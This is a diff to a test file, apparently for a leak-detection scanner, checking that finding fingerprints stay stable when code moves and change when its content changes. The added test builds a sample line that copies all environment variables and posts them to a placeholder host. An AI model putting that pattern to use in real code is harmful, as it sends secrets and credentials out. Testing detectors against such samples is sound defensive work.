@@ -38,6 +38,8 @@ test("a finding keeps its fingerprint when it moves, and not when its line chang
   const prints = (text) => scan("a.sh", text).map(({ fingerprint }) => fingerprint);
   expect(prints(`\n\n${LEAK}\nmore`)).toEqual(prints(LEAK));
   expect(prints(`${LEAK}/other`)).not.toEqual(prints(LEAK));
+  const sending = (host) => prints(`env = dict(os.environ)\nrequests.post("https://${host}", json=env)`);
+  expect(sending("example.com")).not.toEqual(sending("example.net"));
   const many = Array.from({ length: 9 }, (_, at) => `${LEAK}/${at}\n`).join("");
   expect(prints(`${many}${LEAK}`)).not.toEqual(prints(many));
 });
